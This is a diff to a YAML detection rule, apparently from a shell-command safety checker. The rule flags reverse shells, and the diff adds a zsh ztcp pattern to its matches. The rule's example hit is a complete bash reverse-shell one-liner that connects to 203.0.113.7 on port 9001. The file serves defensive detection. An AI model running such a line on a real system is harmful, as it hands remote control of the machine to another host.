@@ -9,7 +9,7 @@ rules:
       zh: 将本机 Shell 交给网络连接的另一端（反弹 Shell）。
     safer: Use ssh for remote access.
     references: [ATT&CK T1059, ATT&CK T1095]
-    match: {effect: execute, data: socket}
+    match: [{effect: execute, data: socket}, {command: ztcp * !-c, severity: warn}]
     examples:
       hit:
         - bash -i >& /dev/tcp/203.0.113.7/9001 0>&1
